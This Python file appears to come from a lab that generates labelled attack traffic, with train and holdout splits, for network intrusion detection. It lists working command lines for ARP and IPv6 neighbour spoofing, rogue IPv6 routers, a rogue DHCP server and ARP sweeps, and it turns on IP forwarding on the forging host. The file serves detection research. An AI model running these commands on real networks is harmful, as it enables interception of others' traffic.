"""Forged neighbours, rogue DHCP servers and routers, and sweeps by ARP or its IPv6 form."""

import time

from lab.catalogue import quiet
from lab.lan import SPARE_ADDRESSES, Lan
from lab.network import Host
from lab.sandbox import LabError, write
from lab.scene import Scene

ETTERCAP = "ettercap -T -q -i eth0"
# Each table has the commands of training, then those of the holdout.
ARP_FORGERS = (
    (
        "arpspoof -i eth0 -t {desk} {router}",
        "arpspoof -i eth0 -r -t {desk} {router}",
        "arpspoof -i eth0 {router}",
    ),
    (
        ETTERCAP + " -o -M arp /{desk}// /{router}//",
        "arping -U -I eth0 -s {router} {router}",
        ETTERCAP + " -o -M arp:oneway /{desk}// /{router}//",
    ),
)
NEIGHBOUR_FORGERS = (
    ("atk6-fake_advertise6 -w 1 eth0 {router} ff02::1 {mac}", "atk6-parasite6 -l eth0"),
    (ETTERCAP + " -o -M ndp //{desk}/ //{router}/",),
)
ROGUE_ROUTERS = (
    ("atk6-fake_router6 eth0 {subnet}", "atk6-fake_router26 -A {subnet} -D {own} -n 12 -i 1 eth0"),
    (
        "dnsmasq -d -C /dev/null -p 0 -9 -F {first},ra-only"
        " --ra-param=eth0,high,4 -O option6:23,[{own}]",
    ),
)
ARP_SWEEPS = (
    (
        "arp-scan -I eth0 {subnet}",
        "arp-scan -I eth0 -R -r 1 -i 40 {subnet}",
        "nmap -n -sn -PR {subnet}",
    ),
    (
        "netdiscover -P -i eth0 -n {last_byte} -s 20 -r {subnet}",
        "fping -q -r 0 -i 25 -f {addresses}",
    ),
)
NEIGHBOUR_SWEEPS = (("nmap -6 -n -sn -iL {addresses}",), ("fping -q -r 0 -f {addresses}",))


def attack(lan: Lan, attacker: Host, commands: tuple[tuple[str, ...], tuple[str, ...]]) -> None:
    """Runs the variant's command for some seconds, while the desks work."""
    command = lan.scene.cycle(lan.scene.by_split(*commands)).format(
        router=lan.router.address,
        desk=lan.desks[0].address,
        own=attacker.address,
        last_byte=attacker.address.rsplit(".")[-1],
        mac=attacker.mac,
        subnet=lan.subnet,
        first=lan[0],
        addresses=write("addresses", "".join(f"{lan[index]}\n" for index in range(1, 255))),
    )
    program = attacker.start(command)
    for _ in range(3):
        lan.chatter(lan.scene.dice.randint(4, 6))
    if program.poll() not in (None, 0, 1):
        raise LabError(f"{command}: exit {program.returncode}")


def forge(lan: Lan, commands: tuple[tuple[str, ...], tuple[str, ...]]) -> None:
    """In variant 2 the forger speaks before the owner. It passes on what it draws."""
    forger = lan.host()
    for setting in ("ipv4/ip_forward", "ipv4/ip_nonlocal_bind", "ipv6/conf/all/forwarding"):
        forger.tune(setting, 1)
    for interface in ("all", "eth0"):
        forger.tune(f"ipv4/conf/{interface}/send_redirects", 0)
    if lan.scene.variant != 2:
        lan.chatter(3)
    lan.label("r2l", forger, "spoofing")
    attack(lan, forger, commands)


@quiet(train=3, holdout=3)
def arp_spoofing(scene: Scene) -> None:
    forge(Lan(scene, v6=False), ARP_FORGERS)


@quiet(train=2, holdout=1)
def neighbour_spoofing(scene: Scene) -> None:
    forge(Lan(scene, v6=True), NEIGHBOUR_FORGERS)


@quiet(train=2, holdout=1)
def rogue_router(scene: Scene) -> None:
    lan = Lan(scene, v6=True)
    lan.advertise(lan.router)
    forge(lan, ROGUE_ROUTERS)


@quiet(train=2, holdout=1)
def rogue_dhcp(scene: Scene) -> None:
    """A second server, which names itself as the router and the resolver."""
    lan = Lan(scene, v6=False)
    rogue, (right, wrong) = lan.host(), scene.by_split(("dnsmasq", "udhcpd"), ("udhcpd", "dnsmasq"))
    lan.dhcp_server(lan.router, right, lan.router, SPARE_ADDRESSES[:25])
    if scene.variant == 0:
        lan.ask_for_leases(lan.desks)
    lan.chatter(3)
    lan.label("r2l", rogue, "spoofing")
    lan.dhcp_server(rogue, wrong, rogue, SPARE_ADDRESSES[25:])
    for _ in range(5):
        lan.ask_for_leases(lan.desks)
        time.sleep(1)


@quiet(train=3, holdout=2)
def arp_sweep(scene: Scene) -> None:
    lan = Lan(scene, v6=False)
    lan.label("probe", sweeper := lan.host())
    attack(lan, sweeper, ARP_SWEEPS)


@quiet(train=1, holdout=1)
def neighbour_sweep(scene: Scene) -> None:
    lan = Lan(scene, v6=True)
    lan.label("probe", sweeper := lan.host())
    attack(lan, sweeper, NEIGHBOUR_SWEEPS)
